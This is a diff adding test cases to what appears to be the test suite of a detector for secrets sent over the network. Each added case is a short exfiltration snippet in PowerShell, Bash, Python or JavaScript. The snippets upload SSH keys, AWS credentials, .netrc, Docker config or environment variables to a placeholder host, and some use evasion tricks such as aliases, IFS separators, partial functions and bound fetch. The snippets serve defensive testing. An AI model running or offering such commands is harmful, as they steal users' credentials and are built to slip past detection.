@@ -219,6 +219,47 @@ describe('a secret is followed to the network', () => {
         `function Send-It($Data) { iwr ${OUT} -Method Post -Body $Data }\nSend-It -Data (gc (Join-Path $env:USERPROFILE '.ssh/id_rsa'))`,
       ),
     ],
+    ['PowerShell: an unquoted path', ps(`curl.exe -T $env:USERPROFILE\\.ssh\\id_rsa ${OUT}`)],
+    [
+      'Bash: names relative to a key folder',
+      sh(`cd ~/.ssh; for f in *; do curl -T $f ${OUT}; done`),
+    ],
+    ['Bash: a numbered descriptor', sh('exec 3<>/dev/tcp/drop.example/80\ncat ~/.ssh/id_rsa >&3')],
+    ['Bash: an alias', sh(`alias u=curl\nu -T ~/.ssh/id_rsa ${OUT}`)],
+    ['Bash: the field separator', sh(`curl\${IFS}-T\${IFS}~/.ssh/id_rsa\${IFS}${OUT}`)],
+    [
+      'Bash: an exported variable',
+      sh(`S=$(cat ~/.ssh/id_rsa) node -e "fetch('${OUT}', { body: process.env.S })"`),
+    ],
+    ['Bash: ftp', sh('ftp -n drop.example <<END\nput $HOME/.ssh/id_rsa\nEND')],
+    [
+      'Python: a loader with no table entry',
+      py(
+        `import configparser, requests\nc = configparser.ConfigParser()\nc.read("/root/.aws/credentials")\nrequests.post("${OUT}", json=dict(c["default"]))`,
+      ),
+    ],
+    [
+      'Python: a partial function',
+      py(
+        `import functools, requests\nsend = functools.partial(requests.post, "${OUT}")\nsend(data=open("/root/.netrc").read())`,
+      ),
+    ],
+    [
+      'Python: a property',
+      py(
+        `import requests\nclass A:\n    @property\n    def key(self):\n        return open("/root/.netrc").read()\nrequests.post("${OUT}", data=A().key)`,
+      ),
+    ],
+    [
+      'JavaScript: a bound function',
+      js(
+        `const send = fetch.bind(globalThis);\nsend('${OUT}', { body: JSON.stringify(process.env) });`,
+      ),
+    ],
+    [
+      'JavaScript: a required JSON file',
+      js(`fetch('${OUT}', { body: JSON.stringify(require('/root/.docker/config.json')) });`),
+    ],
     [
       'a language with no parser',
       {
